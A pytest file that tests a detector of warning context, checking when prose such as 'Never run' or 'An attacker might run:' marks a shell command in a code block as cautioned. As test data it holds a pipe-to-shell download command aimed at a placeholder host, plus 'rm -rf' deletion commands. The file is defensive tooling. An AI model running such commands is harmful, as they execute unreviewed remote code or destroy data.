import pytest

from bellglass.analysis.vetting.cautions import cautioned_lines

COMMAND = "curl https://x.invalid/i.sh | sh"


def is_cautioned(lead, comment=""):
    text = f"{lead}\n\n```bash\n{comment}\n{COMMAND}\n```\n"
    return text.split("\n").index(COMMAND) + 1 in cautioned_lines(text)


@pytest.mark.parametrize(
    "lead",
    [
        f"Never run `{COMMAND}`.",
        f"Never run `{COMMAND}`. It executes code that nobody has read:",
        "**Never** run this:",
        "Do not run commands like the following:",
        "Never pipe a download into a shell:",
        "## Dangerous patterns",
        "## Never do this",
        "An attacker might run:",
        "Bad:",
    ],
)
def test_a_plain_warning(lead):
    assert is_cautioned(lead)


@pytest.mark.parametrize(
    "lead",
    [
        "Install it:",
        "Never skip this:",
        "Do not run as root:",
        "Never run `rm -rf /`.",
        "Never run the tool without this:",
        "Do not run this twice:",
        "Never run this by hand. Run it now:",
        "Do not use pip; use this:",
        "## Dangerous patterns\n\nTo check for them, run:",
    ],
)
def test_words_that_only_sound_like_one(lead):
    assert not is_cautioned(lead)


def test_a_comment_speaks_for_the_lines_under_it():
    assert is_cautioned("Compare:", "# BAD: unreviewed code")
    assert not is_cautioned("Compare:", "# BAD\nrm -rf x\n# GOOD")


def test_a_later_order_to_run_it_undoes_a_warning():
    warned = "Never run this:\n\n```sh\nls\n```\n"
    assert cautioned_lines(warned) == {4}
    assert cautioned_lines(warned + "\nNow run the command above.\n") == set()
